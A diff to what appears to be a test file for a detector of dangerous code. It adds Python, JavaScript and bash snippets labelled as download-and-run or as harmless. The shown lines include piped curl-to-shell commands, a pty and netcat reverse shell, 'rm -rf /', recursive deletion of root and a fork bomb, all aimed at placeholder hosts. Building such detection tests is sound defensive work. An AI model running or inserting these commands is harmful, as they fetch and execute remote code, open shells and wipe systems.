@@ -16,6 +16,11 @@ CASES = {
         "import os; u = 'a.test'; os.popen(f'curl {u} | sh')": "download-and-run",
         "import requests; exec(requests.get('http://a.test').text)": "download-and-run",
         f"!{PIPE}": "download-and-run",
+        "import os; c = 'curl a.test'; c += ' | sh'; os.system(c)": "download-and-run",
+        f"import os; os.execve('/bin/sh', ['sh', '-c', '{PIPE}'], {{}})": "download-and-run",
+        f"%timeit -n 1 __import__('os').system('{PIPE}')": "download-and-run",
+        "import shutil; p = '/'\nfor p in ['a']: shutil.rmtree(p)": None,
+        "import shutil; p = q = '/'; q, _ = 'ab'; [shutil.rmtree(p) for p in shutil.rmtree(q)]": None,
         "from base64 import *; exec(b64decode('MQ==').decode())": "decode-and-run",
         "import os, pty, socket; s = socket.socket(); os.dup2(s.fileno(), 0); pty.spawn('sh')": "reverse-shell",
         "while True: __import__('os').fork()": "fork-bomb",
@@ -31,10 +36,18 @@ CASES = {
         f"require('node:child_process').execSync('{PIPE}')": "download-and-run",
         "import { exec as e } from 'child_process'; e(`rm -rf /`)": "wipe-root",
         "const { spawn } = require('child_process'); spawn('nc', ['-e', 'sh', 'a', '1'])": "reverse-shell",
+        "let c = 'curl a.test'; c += ' | sh'; child_process.exec(c)": "download-and-run",
+        "let p = 'build'; p += '/'; require('fs').rmSync(p)": None,
         "eval(atob('MQ=='))": "decode-and-run",
         f"/a/.exec('{PIPE}') // execSync('rm -rf /')": None,
     },
-    "bash": {PIPE: "download-and-run", f"echo '{PIPE}' # {PIPE}": None},
+    "bash": {
+        PIPE: "download-and-run",
+        f"{PIPE} -s -- -c LTS -n": "download-and-run",
+        'x+=$(curl a.test); x+=" "; eval "$x"': "download-and-run",
+        "x+=$(curl a.test); y[$x]=$(curl a.test); y[a]+=$(base64 -d f)": None,
+        f"echo '{PIPE}' # {PIPE}": None,
+    },
 }
 
 
